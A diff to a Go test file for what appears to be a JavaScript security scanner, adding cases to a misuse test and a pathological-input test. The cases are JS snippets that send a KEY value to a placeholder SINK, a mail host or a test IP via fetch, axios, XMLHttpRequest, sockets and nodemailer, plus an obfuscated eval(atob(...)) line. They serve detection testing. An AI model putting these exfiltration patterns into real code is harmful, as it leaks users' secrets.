@@ -55,6 +55,8 @@ func TestMisuse(t *testing.T) {
 			`class A { constructor(private to: string) {} send<T>(d: T): void { fetch(this.to, {body: d as any}) } }
 			 new A(SINK).send<string>(KEY)`,
 			`const f = new FormData(); f.append('k', KEY); axios.create({baseURL: SINK}).post('/a', f)`,
+			`require('some-client').post(SINK, KEY)`,
+			`nodemailer.createTransport({host: 'mail.example.net'}).sendMail({text: KEY})`,
 			`const u = new URL(SINK); u.searchParams.set('k', KEY); fetch(u)`,
 			`const x = new XMLHttpRequest(); x.open('POST', SINK); x.send(KEY)`,
 			`const s = net.connect(9, '192.0.2.1', () => s.write(KEY))`,
@@ -163,7 +165,8 @@ func TestPathologicalScriptIsNeverAPass(t *testing.T) {
 		strings.Repeat("(", 1e5), strings.Repeat("`${", 1e5), strings.Repeat("<a>", 1e5), strings.Repeat("!", 1e5),
 		strings.Repeat("new ", 1e5), strings.Repeat("a=>", 1e5), strings.Repeat("a+", 1e5), strings.Repeat("export ", 1e5),
 		"let s = 'ab';" + strings.Repeat("s += s;", 1e4), "let a = [1];" + strings.Repeat("a = a.concat(a);", 100),
-		calls.String() + "f0('')",
+		calls.String() + "f0('')", strings.Repeat("=/[", 1e5), strings.Repeat("a<", 1e5), strings.Repeat("=<a {", 1e5),
+		"let s = 'ab';" + strings.Repeat("s += s;", 16) + strings.Repeat("s.split('');", 1e4),
 	} {
 		if r := scan("run.js", prefix+"\n;eval(atob('YSgp'))"); !r.Incomplete && len(serious(r)) == 0 {
 			t.Errorf("case %d passed", i)
